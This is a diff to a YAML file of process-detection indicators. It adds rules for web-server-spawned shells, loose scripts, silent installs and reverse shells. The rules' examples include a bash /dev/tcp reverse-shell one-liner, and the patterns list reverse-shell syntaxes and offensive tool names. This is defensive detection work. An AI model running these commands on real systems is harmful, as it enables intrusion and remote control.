@@ -14,7 +14,17 @@ indicators:
     grade: strong
     example: {command: cmd /c whoami, parent: w3wp.exe}
     when:
-      - {parent: 'w3wp|httpd|nginx|apache2|php(-cgi|-fpm)[0-9.]*|tomcat\d*|sqlservr|mysqld|umworkerprocess|redis-server', program: 'cmd|powershell|pwsh|(ba|da)?sh|whoami|net1?|certutil|curl|wget|id|nc'}
+      - {parent: 'w3wp|nginx|tomcat\d*|sqlservr|mysqld|mariadbd|umworkerprocess|redis-server', program: 'cmd|powershell|pwsh|(ba|da)?sh|whoami|net1?|certutil|curl|wget|id|nc'}
+      # Web applications run converters and mailers through a shell. These commands are those of someone looking around.
+      - {parent: 'httpd|apache2|lighttpd|php(-cgi|-fpm)[0-9.]*|postgres|gunicorn|uwsgi.*', program: 'cmd|(ba|da)?sh', command: '(-c|/c|[;&|]) ?(\S*/)?(whoami|id|ls|dir|cat|type|pwd|ps|tasklist|uname -a|systeminfo|ipconfig|ifconfig|netstat|net1?|curl|wget|certutil|powershell|nc|ncat|chmod|base64|(ba)?sh -i)($|[ ;&|])'}
+      - {parent: 'httpd|apache2|lighttpd|php(-cgi|-fpm)[0-9.]*', program: 'powershell|pwsh|whoami|net1?|certutil|nc|ncat'}
+  - name: web_script_started_shell
+    says: is a shell that a web application started
+    attack: T1505.003
+    grade: medium
+    example: {command: sh -c convert, parent: php-fpm8.2}
+    when:
+      - {parent: 'httpd|apache2|lighttpd|php(-cgi|-fpm)[0-9.]*|gunicorn|uwsgi.*', program: 'cmd|(ba|da)?sh', command: ' [-/]c '}
   - name: java_started_shell
     says: is a shell that Java started
     attack: T1190
@@ -86,14 +96,14 @@ indicators:
     grade: strong
     example: powershell [Reflection.Assembly]::Load($bytes)
     when:
-      - command: 'reflection\.assembly\]::load(file|from)?\(|virtualalloc|getdelegateforfunctionpointer|writeprocessmemory|createremotethread|ntcreatethread'
+      - command: 'reflection\.assembly\]::load\(|virtualalloc|getdelegateforfunctionpointer|writeprocessmemory|createremotethread|ntcreatethread'
   - name: powershell_inline_code
     says: compiled code from its command line
     attack: T1027.004
     grade: medium
     example: powershell Add-Type -TypeDefinition $code
     when:
-      - command: 'add-type .*-(typedefinition|memberdefinition)|\bdllimport\b'
+      - command: 'add-type .*-(typedefinition|memberdefinition)|\bdllimport\b|reflection\.assembly\]::(unsafe)?load(file|from)\('
   - name: powershell_com_launch
     says: started something through a COM object
     attack: T1559.001
@@ -109,6 +119,35 @@ indicators:
     when:
       - command: '\b([wc]script|mshta)\b.*(/(te?mp|public|downloads|desktop|appdata|programdata)/|%(te?mp|appdata|public)%).*\.(js|jse|vbs|vbe|wsf|hta|txt)\b'
       - command: '\b[wc]script\b.* //e:|\b[wc]script\b.*\.(jse|vbe)\b'
+  - name: loose_script
+    says: ran a Windows script that is not part of an installed program
+    attack: T1059.005
+    grade: medium
+    example: cscript D:\Data\a.vbs
+    when:
+      - {command: '\b([wc]script|autoit3\w*|autohotkey\w*)\b.*\.(js|vbs|wsf|wsh|au3|a3x|ahk)\b', unless_command: 'program files|/windows/(system32|syswow64|ccm)|%(systemroot|windir)%|/(netlogon|sysvol)/|\b(slmgr|winrm|ospp)\.vbs'}
+  - name: loose_package_installed
+    says: silently installed a package from a temporary folder or a share
+    attack: T1218.007
+    grade: medium
+    example: msiexec /qn /i C:\Users\Public\a.msi
+    when:
+      - {command: ['\bmsiexec\b.* [-/](q[nb]?|quiet)\b', ' [-/](i|package) ?\S'], unless_command: 'program files|/windows/(installer|ccm\w*)/|/package cache/'}
+      - command: 'win32_product\b.*\binstall\b|\bwmic product call install|\badd-appxpackage\b.*-allowunsigned'
+  - name: loose_module_loaded
+    says: loaded a PowerShell script or module from a temporary or download folder
+    attack: T1059.001
+    grade: medium
+    example: powershell Import-Module C:\Users\Public\a.ps1
+    when:
+      - command: '(\b(import-module|ipmo)|[{;] ?\.) (-name )?\S*(/(te?mp|public|downloads|desktop)/|env:te?mp)\S*\.(psm?1|dll)\b'
+  - name: shell_reads_hidden_input
+    says: fed a shell its commands from a file, the clipboard or the registry
+    attack: T1059.003
+    grade: medium
+    example: cmd /r cmd < C:\Temp\a.txt
+    when:
+      - command: '\bcmd ?< ?\S|\bpowershell( -\w+)* - ?<|\| ?(cmd|powershell( -\w+)* -)( |$)|%(comspec|\w+):~-?\d+,\d+%'
   - name: shell_script_from_temp
     says: ran a shell script from a temporary folder
     attack: T1059
@@ -137,7 +176,7 @@ indicators:
     grade: strong
     example: {command: a, image: 'C:\Users\Public\a.exe'}
     when:
-      - image: '^.:/(users/(public|default)|perflogs|\$recycle\.bin|windows/(tasks|fonts|debug|help|tracing|addins|media|cursors|system32/(tasks|spool/drivers/color)))/|^/(dev/shm|run/shm|memfd:|(var/)?tmp/\.[^m])|^//[^/]+/(admin|c)\$/|^.:/windows /'
+      - image: '^.:/(users/(public|default)|perflogs|\$recycle\.bin|windows/(tasks|fonts|debug|help|tracing|addins|media|cursors|system32/(tasks|spool/drivers/color)))/|^/(dev/shm|run/shm|memfd:|(var/)?tmp/\.[^m]|dev/mqueue|run/lock)|^//[^/]+/(admin|c)\$/|^.:/windows /'
   - name: runs_from_share
     says: runs from a network share
     attack: T1570
@@ -152,8 +191,8 @@ indicators:
     blatant: true
     example: bash -i >& /dev/tcp/192.0.2.1/4444 0>&1
     when:
-      - command: '/dev/(tcp|udp)/.*(0>&1|<&)|sh -i\b.*/dev/(tcp|udp)|\b(nc(64)?|ncat|netcat)\b.* (-[a-z]*[ec]|--exec|--sh-exec) \S*(sh|cmd|powershell)\b|\bsocat\b.*\b(exec|system):|mkfifo.*\b(nc|openssl|telnet)\b|pty\.spawn|\bpowercat\b'
-      - command: ['socket|fsockopen', 'dup2|/bin/(ba)?sh -i|subprocess\.call']
+      - command: '/dev/(tcp|udp)/.*(0>&1|<&)|sh -i\b.*/dev/(tcp|udp)|\b(nc(64)?|ncat|netcat)\b.* (-[a-z]*[ec]|--exec|--sh-exec) \S*(sh|cmd|powershell)\b|\bsocat\b.*\b(exec|system):|mkfifo.*\b(nc|openssl|telnet)\b|pty\.spawn|\bpowercat\b|/inet/(tcp|udp)/\d|exec \d+<> ?/dev/(tcp|udp)/.*\bread\b|\bztcp\b'
+      - command: ['socket|fsockopen', 'dup2|\b(ba)?sh -i|subprocess\.call|open ?\(stdin|proc_open|io\.popen']
       - command: ['sockets\.tcp(client|listener)', 'getstream']
   - name: interpreter_one_liner
     says: ran decoded or downloaded code in an interpreter
@@ -169,7 +208,7 @@ indicators:
     blatant: true
     example: powershell Invoke-Shellcode
     when:
-      - command: 'meterpreter|msfvenom|cobalt ?strike|powersploit|powerup\b|powerview|nishang|poshc2|winpwn|(win|lin)peas|\blinenum|linux-exploit-suggester|privesccheck|\bpspy|seatbelt|sharp(hound|up|view|dump|chrome|dpapi|wmi|sc|roast|ersist|shares|rdp|web|locker|gpo\w*|zerologon)\b|bloodhound|crackmapexec|netexec|impacket|evil-winrm|\b(juicy|rotten|sweet|rogue|god|bad|efs)potato|printspoofer|petitpotam|snaffler|\bkoadic\b|\buacme\b|\bakagi'
+      - command: 'meterpreter|msfvenom|cobalt ?strike|powersploit|powerup\b|powerview|nishang|poshc2|winpwn|(win|lin)peas|\blinenum\.sh|linux-exploit-suggester|privesccheck|\bpspy|seatbelt|sharp(hound|up|view|dump|chrome|dpapi|wmi|sc|roast|ersist|shares|rdp|web|locker|gpo\w*|zerologon)\b|bloodhound|crackmapexec|netexec|impacket|evil-winrm|\b(juicy|rotten|sweet|rogue|god|bad|efs)potato|printspoofer|petitpotam|snaffler|\bkoadic\b|\buacme\b|\bakagi'
       - command: '\binvoke-(shellcode|dllinjection|reflectivepeinjection|psinject|obfuscation|allchecks|(wmi|smb|ps)exec|thehash|tokenmanipulation|userhunter|sharefinder|portscan|privesc\w*|\w*bypass\w*|maldoc|phant0m|empire|powershelltcp|eventvwr|ninjacopy|kerberoast|inveigh\w*)\b'
   - name: attack_framework_pipe
     says: opened a named pipe that attack tools use
